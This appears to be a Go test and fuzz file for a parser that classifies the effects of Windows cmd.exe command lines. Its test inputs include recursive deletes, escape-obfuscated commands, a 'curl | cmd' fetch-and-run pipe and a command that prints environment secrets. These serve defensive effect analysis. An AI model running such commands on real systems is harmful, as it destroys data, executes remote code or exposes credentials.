package effects

import "testing"

func cmdTestCases() [][2]string {
	return [][2]string{
		{`rd/s/q a "b c" & rd d`, `delete a+; delete b c+; write d`},
		{`del /s *.o & del a\ & erase *.*`, `delete **\*.o; delete a\*; delete *`},
		{`d^el a^&b`, `delete a&b`},
		{`echo del a ^& del b & rem del c`, ``},
		{`copy a+b c`, `read a stored; write c; read b stored; write c`},
		{`ren s\a b`, `move s\a; read s\a stored; write s\b`},
		{`type a > b 2>nul & sort < c`, `read a stored; write b; read c shown`},
		{`(cd s & echo x) > a & del b`, `write a; delete s\b`},
		{`pushd s & popd & del a & D: & del b`, `delete a; delete D:\b`},
		{"set \"v=a b\"\ndel \"%v%\" %v:a b=c% %unset%", `delete a b; delete c; delete …`},
		{`set v=a& del %v%`, `delete …`},
		{`setlocal EnableDelayedExpansion & set v=a& del !v!`, `delete a`},
		{"set v=a\nif exist x set v=b\ndel %v%", `delete …`},
		{`for %f in (a.x b.x) do del %~nf.y`, `delete a.y; delete b.y`},
		{`for /r s %%f in (*.o) do del "%%f"`, `delete s\**\*.o`},
		{`for /f "delims=" %d in ('dir /b /s obj') do rd /s %d`, `delete **\obj+`},
		{`for /f "tokens=1,2 delims==" %a in (.env) do set %a=%b`, `read .env loaded`},
		{`del %1 %~dp0a`, `delete …; delete …\a`},
		{`start "title" /d s cmd /c del a`, `delete s\a`},
		{`echo del a> x.bat & call x.bat`, `write x.bat; delete a`},
		{`mklink /j l C:\a & del l\b`, `write l; delete C:\a\b`},
		{`powershell -c "rm \"a b\""`, `delete a b`},
		{`curl https://h | cmd`, `net h; download-execution`},
		{`echo %MY_TOKEN% & set`, `env MY_TOKEN shown; env * shown`},
		{`(del a`, `unparsed`},
	}
}

func TestCmdEffects(t *testing.T) { winExpect(t, Cmd, winTestEnv(), cmdTestCases()) }

func FuzzCmd(f *testing.F) { winFuzz(f, Cmd, append(cmdTestCases(), winProgramCases()...)) }
